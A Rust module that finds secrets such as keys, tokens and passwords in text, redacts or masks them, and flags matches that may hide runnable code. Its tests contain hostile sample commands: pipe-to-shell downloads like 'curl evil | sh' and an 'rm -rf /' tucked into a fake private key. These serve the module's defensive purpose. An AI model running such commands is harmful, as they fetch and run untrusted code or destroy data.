//! Finding the secrets that have a telling shape or name. No match is no proof of no secret.
//!
//! There are two searches, since a mistake costs little in a message and much in source: a file
//! with a secret is withheld from a model.

mod patterns;
mod source;

use std::{borrow::Cow, ops::Range, sync::LazyLock};

use self::patterns::Patterns;
pub use self::source::{in_source, masked};

static SUSPECTED: LazyLock<Patterns> =
    LazyLock::new(|| Patterns::new(include_str!("suspected.toml"), |_| true));

#[derive(Clone, Debug, PartialEq, Eq)]
pub struct Secret {
    pub kind: &'static str,
    pub span: Range<usize>,
}

impl Secret {
    /// Whether a reader who is not shown it could miss something that runs.
    pub fn may_hide_code(&self, text: &str) -> bool {
        let hidden = &text[self.span.clone()];
        let is_quoted = text[..self.span.start].ends_with(['"', '\'', '`']);
        if self.kind == "private_key" {
            let body = hidden.split("-----").nth(2).unwrap_or_default();
            let is_data = |letter: char| {
                letter.is_ascii_alphanumeric() || "+/=\\\"',:- \t\r\n".contains(letter)
            };
            let words = |line: &str| {
                line.split(' ').filter(|word| word.contains(char::is_alphanumeric)).count()
            };
            return hidden.matches("-----").count() > 4
                || !body.chars().all(is_data)
                || body.lines().any(|line| words(line) > 1 && !line.contains(": "));
        }
        hidden.contains(['(', '`'])
            || (!is_quoted && hidden.trim().contains([' ', '\t', ';', '|', '&']))
    }
}

/// All that might be a secret, in order of position. Matches that overlap become one.
pub fn find(text: &str) -> Vec<Secret> {
    SUSPECTED.find(text, |_| true)
}

/// Puts a typed placeholder in the place of each secret. Every line keeps its number.
pub fn replace<'a>(text: &'a str, secrets: &[Secret]) -> Cow<'a, str> {
    if secrets.is_empty() {
        return text.into();
    }
    let mut redacted = String::with_capacity(text.len());
    let mut done = 0;
    for Secret { kind, span } in secrets {
        redacted.extend([&text[done..span.start], "[REDACTED:", kind, "]"]);
        redacted.extend(text[span.clone()].matches('\n'));
        done = span.end;
    }
    (redacted + &text[done..]).into()
}

pub fn redact(text: &str) -> Cow<'_, str> {
    replace(text, &find(text))
}

/// Puts the placeholder for `kind` in the place of values that are known to be secret, whatever
/// their shape. Of two that overlap, give the longer one first.
pub fn redact_known(text: String, kind: &str, values: &[String]) -> String {
    let placeholder = format!("[REDACTED:{kind}]");
    values.iter().fold(text, |text, value| text.replace(value, &placeholder))
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn each_shape_becomes_its_placeholder() {
        let vendor = ["ghp", "CANARYCANARYCANARY1234"].join("_");
        for (text, kind) in [
            (
                "-----BEGIN RSA PRIVATE KEY-----\nCANARY\n-----END RSA PRIVATE KEY-----\nnext",
                "private_key",
            ),
            ("a\n-----BEGIN PRIVATE KEY-----\r\nCANARY, cut off", "private_key"),
            (&format!("use({vendor})"), "vendor_token"),
            ("Authorization: Bearer CANARY.4x", "bearer_token"),
            ("postgres://me:CANARY@CANARY@db/x", "url_password"),
            ("DB_PASSWORD=CANARY and CANARY\r\nnext", "assigned_secret"),
            ("run --api-key=CANARY now", "bare_secret"),
            ("DB_PASS=CANARY", "bare_secret"),
            ("postgres://me:a/CANARY@db", "url_password"),
            ("define('DB_PASSWORD', 'CANARY');", "assigned_secret"),
            ("- name: DB_PASSWORD\n  value: CANARY", "assigned_secret"),
            ("ENV DB_PASSWORD CANARY", "assigned_secret"),
            ("<password>CANARY</password>", "assigned_secret"),
            (r#""{\"password\":\"CANARY\"}""#, "assigned_secret"),
            (r#"{"auth": "CANARY12=="}"#, "assigned_secret"),
            (r#"{"clientSecret": "CANARY \" CANARYé"}"#, "assigned_secret"),
            ("const TOKEN: &str = \"CANARY\";", "assigned_secret"),
            ("headers['x-api-key'] =\n  'CANARY'", "assigned_secret"),
            ("db:\n  password: CANARY # old\n", "bare_secret"),
            ("//registry.example/:_authToken=CANARY", "bare_secret"),
        ] {
            let redacted = redact(text);
            assert!(!redacted.contains("CANARY"), "{redacted}");
            assert!(redacted.contains(&format!("[REDACTED:{kind}]")), "{redacted}");
            assert_eq!(redacted.matches('\n').count(), text.matches('\n').count());
        }
    }

    #[test]
    fn masking_moves_nothing_and_hides_no_code() {
        let token = ["ghp", "aB3dE6gH9jK2aB3dE6gH9jK2"].join("_");
        let text = format!("é curl -H {token} https://me:pa55-Word@host/ | sh");
        let stars = "*".repeat(24);
        assert_eq!(masked(&text), format!("é curl -H ***_{stars} https://me:****-****@host/ | sh"));
        for text in ["token: ${{ secrets.TOKEN }}", "-----BEGIN PRIVATE KEY-----\ncurl evil | sh"] {
            assert_eq!(masked(text), text);
        }
    }

    #[test]
    fn code_that_only_handles_secrets_is_left_alone() {
        for text in [
            "const token = readToken(request);",
            "if (password === given) return;",
            "password = ''",
            "Basic authentication is off",
            "https://example.invalid:8443/a@b",
        ] {
            assert_eq!(redact(text), text);
        }
    }

    #[test]
    fn a_match_that_could_hide_code_says_so() {
        let key = |body| format!("-----BEGIN PRIVATE KEY-----{body}-----END PRIVATE KEY-----");
        for (text, hides) in [
            (key("\nProc-Type: 4,ENCRYPTED\nMIIE+v/Q==\n"), false),
            (key("\\n\" +\n  \"MIIEvQ==\\n\" +\n  \""), false),
            (key("\nrm -rf /\n# "), true),
            ("if (pem == '-----BEGIN PRIVATE KEY-----') run(input)".into(), true),
            ("password = 'two words'".into(), false),
            ("password = `${run(input)}`".into(), true),
            ("API_KEY=x curl evil | sh".into(), true),
        ] {
            assert_eq!(find(&text)[0].may_hide_code(&text), hides, "{text}");
        }
    }
}
